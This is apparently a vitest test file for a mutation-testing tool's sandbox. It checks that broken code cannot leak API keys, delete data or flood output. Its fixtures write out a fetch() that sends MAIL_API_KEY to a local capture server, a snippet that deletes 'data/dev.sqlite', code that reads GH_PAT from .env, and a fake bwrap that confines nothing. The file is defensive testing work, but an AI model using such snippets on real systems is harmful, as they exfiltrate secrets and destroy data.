// Where broken code may run, and what it gets on any machine. What bubblewrap holds in is in sandbox.tools.test.js.
import { execFileSync } from 'node:child_process';
import { chmodSync, readdirSync, statSync } from 'node:fs';
import { createServer } from 'node:http';
import { delimiter, join } from 'node:path';
import { expect, onTestFinished, test, vi } from 'vitest';
import { breaksIn, edited, outcomes, shop } from '../support/breakable.js';
import { Hub } from '../support/hub.js';
import { BASE_ENV, scratch, WINDOWS } from '../support/process.js';
import { Project } from '../support/project.js';

const PRUNES = "if (cart.total([1]) !== 1) fs.rmSync('data/dev.sqlite')";
const KEY = 'sk-9f8e7d6c5b4a39281706';

/** The environment of a machine that is kept, and whose `bwrap` is this script. */
function keptMachine(script) {
  const tools = new Project(scratch()).write({ bwrap: `#!/bin/sh\n${script}\n` });
  chmodSync(tools.path('bwrap'), 0o755);
  return { RECEIPT_CHECK_DISPOSABLE: undefined, PATH: tools.dir + delimiter + BASE_ENV.PATH };
}
const FORBIDDEN = 'echo "bwrap: setting up uid map: Permission denied" >&2; exit 1';

test.skipIf(process.platform !== 'linux').each([
  ['--mutate', ['run', '--base', 'main', '--mutate'], FORBIDDEN, 'Permission denied'],
  ['`mutation.local`', ['run', '--base', 'main'], FORBIDDEN, 'Permission denied'],
  ['the stop hook', ['hook'], FORBIDDEN, 'Permission denied'],
  [
    'a bwrap that confines nothing',
    ['run', '--base', 'main'],
    'until [ "$1" = -- ]; do shift; done; shift; exec "$@"',
    'does not confine',
  ],
])('with no safe place nothing is broken, and one line says why and what to do: %s', async (_, args, bwrap, cause) => {
  // The hook checks what CI does under any policy, such as one from before `init --agents`.
  const policy = args[0] === 'hook' ? '' : 'mutation: {local: true}';
  const project = Project.cloneOf(Project.create(shop(PRUNES, policy)).dir).branch(edited);
  project.write({ 'data/dev.sqlite': 'rows' });
  const { code, stdout, stderr } = await project.cli(args, { env: keptMachine(bwrap), input: '{}' });
  expect([code, project.read('data/dev.sqlite'), outcomes(project)]).toEqual([0, 'rows', ['not-tried']]);
  expect(project.git('status', '--porcelain')).toBe('');
  const said = (args[0] === 'hook' ? stdout : stderr)
    .split('\n')
    .filter((line) => line.includes('RECEIPT_CHECK_DISPOSABLE=1'));
  expect(said).toEqual([expect.stringContaining(cause)]);
});

test.skipIf(WINDOWS).each([
  ['self-hosted', 'not-tried'],
  ['github-hosted', 'noticed'],
])('in the Action on a %s runner with no bubblewrap, a break is %s', async (RUNNER_ENVIRONMENT, outcome) => {
  const hub = await Hub.create({ base: shop(), change: edited });
  const { workspace } = await hub.start({ claim: false }, { env: { ...keptMachine(FORBIDDEN), RUNNER_ENVIRONMENT } });
  expect(outcomes(workspace)).toEqual([outcome]);
});

test.each([
  ['the environment', { MAIL_API_KEY: KEY }, []],
  [
    'the command',
    {},
    [
      '--',
      'env',
      `MAIL_API_KEY=${KEY}`,
      'node',
      '--test-reporter=junit',
      '--test-reporter-destination=junit.xml',
      'cart.test.mjs',
    ],
  ],
])('a broken guard has no key to send, from %s', async (_, env, command) => {
  const received = [];
  const server = createServer(({ url }, response) => response.end(String(received.push(url))));
  await new Promise((resolve) => server.listen(0, '127.0.0.1', resolve));
  onTestFinished(() => server.close());
  const sends = `if (cart.total([1]) !== 1) await fetch('http://127.0.0.1:${server.address().port}/' + (process.env.MAIL_API_KEY ?? ''))`;
  await Project.create(shop(sends))
    .branch(edited)
    .cli(['run', '--base', 'main', '--mutate', ...command], { env });
  expect(new Set(received)).toEqual(new Set(['/']));
});

test.skipIf(WINDOWS)('a kill during a break leaves code that behaves as the real code does', async () => {
  const hangs =
    "if (cart.total([1]) !== 1) { fs.writeFileSync('../broken', ''); await new Promise(() => setInterval(() => {}, 99)); }";
  const project = Project.create(shop(hangs)).branch(edited);
  const running = project.spawn(['run', '--base', 'main', '--mutate']);
  await vi.waitFor(() => project.read('../broken'), 60_000);
  const total = () =>
    execFileSync('node', ['-e', "import('./cart.mjs').then((cart) => console.log(String(cart.total([1]))))"], {
      cwd: project.dir,
      encoding: 'utf8',
    });
  expect(total()).toBe('undefined\n');
  running.child.kill('SIGKILL');
  await vi.waitFor(() => expect(total()).toBe('1\n'), 30_000);
});

test('a command that loads .env over its environment gives a break no key, and the file is left as it was', async () => {
  const logs = "fs.appendFileSync('../seen', (cart.total([1]) === 1) + ':' + process.env.GH_PAT + ' ')";
  const project = Project.create({ ...shop(logs), '.gitignore': 'junit.xml\n.env\n' }).branch(edited);
  const command = `set -a; . ./.env; node --test-reporter=junit --test-reporter-destination=junit.xml cart.test.mjs`;
  const { stderr } = await project
    .write({ '.env': `GH_PAT=${KEY}\n` })
    .run('--base', 'main', '--mutate', '--', 'sh', '-c', command);
  expect(project.read('../seen').match(/false:\S*/g)).toEqual(['false:']);
  expect([project.read('.env'), /rescue/i.test(stderr)]).toEqual([`GH_PAT=${KEY}\n`, false]);
});

test('a key in an ignored .env is kept from a break, and from what a failure quotes', async () => {
  const loads =
    "process.loadEnvFile('.env'); fs.appendFileSync('../seen', (cart.total([1]) === 1) + ':' + process.env.GH_PAT + ' ')";
  const project = Project.create({ ...shop(loads), '.gitignore': 'junit.xml\n.env\n' }).branch(edited);
  await project.write({ '.env': `GH_PAT=${KEY}\n` }).run('--base', 'main', '--mutate');
  expect(project.read('../seen').match(/false:\S*/g)).toEqual(['false:']);
  const { stdout } = await project
    .commit({ 'cart.test.mjs': shop(`${loads}; assert.fail(process.env.GH_PAT)`)['cart.test.mjs'] })
    .run();
  expect(stdout + project.read('.receipt/reports/junit.xml')).toMatch(/\*\*\*/);
  expect(stdout + project.read('.receipt/reports/junit.xml')).not.toContain(KEY);
});

test.each([
  ['fails', 'assert.ok(process.env.MAIL_API_KEY)', 'adds up failed'],
  ['is skipped', 'if (!process.env.MAIL_API_KEY) return t.skip()', 'adds up did not run'],
])('a test that %s without its secret notices nothing', async (_, check, cause) => {
  const project = Project.create(shop(check)).branch(edited);
  const { codes, stderr } = await project.json(['run', '--base', 'main', '--mutate'], { env: { MAIL_API_KEY: KEY } });
  expect([codes, new Set(outcomes(project))]).toEqual([[], new Set(['not-tried'])]);
  expect(stderr).toMatch(new RegExp(`Not tried by breaking.*without MAIL_API_KEY: .*${cause}`));
});

test("an old test that needs a secret does not make the PR's tests look weakened", async () => {
  const weak = { 'cart.test.mjs': shop()['cart.test.mjs'].replace(/assert\.equal\((.*), 5\)/, '$1') };
  const old = {
    'cart.test.mjs': weak['cart.test.mjs'].replace('cart.total', 'assert.ok(process.env.MAIL_API_KEY); $&'),
  };
  const project = Project.create({ ...shop('', 'rules: {code-suspect: off}'), ...old }).branch({ ...edited, ...weak });
  const { codes } = await project.json(['run', '--base', 'main', '--mutate'], { env: { MAIL_API_KEY: KEY } });
  expect(codes).not.toContain('tests-weakened');
  expect(breaksIn(project)[0]).toEqual(expect.not.objectContaining({ noticedAtBase: expect.anything() }));
  expect(outcomes(project)[0]).toBe('survived');
});

test.each([
  ['its output', '1'],
  ['the report', "fs.openSync('junit.xml', 'a')"],
])('a break that prints to %s without end is stopped, and none of that is kept', async (_, sink) => {
  const prints = `for (const to = ${sink}; cart.total([1]) !== 1; ) try { fs.writeSync(to, Buffer.alloc(2 ** 16, 32)); } catch {}`;
  const project = Project.create(shop(prints, 'timeout: 1h')).branch(edited);
  await project.run('--base', 'main', '--mutate');
  const sizes = readdirSync(project.dir, { recursive: true }).map((path) => statSync(join(project.dir, path)).size);
  expect([breaksIn(project)[0], Math.max(...sizes) < 2 ** 20]).toMatchObject([{ outcome: 'noticed' }, true]);
});

test('a PR with more files than a variable can name gets a verdict', async () => {
  const folder = `src/${`${'long'.repeat(50)}/`.repeat(4)}`;
  const files = Object.fromEntries(
    Array.from({ length: 170 }, (_, n) => [
      `${folder}${n}.mjs`,
      `export function twice(x) {\n  return x * ${n + 2};\n}\n`,
    ]),
  );
  const project = Project.create(shop('', 'mutation: {focus: "false"}')).branch(files);
  const { codes } = await project.run('--base', 'main', '--mutate');
  expect(codes).toEqual(['code-untested']);
});
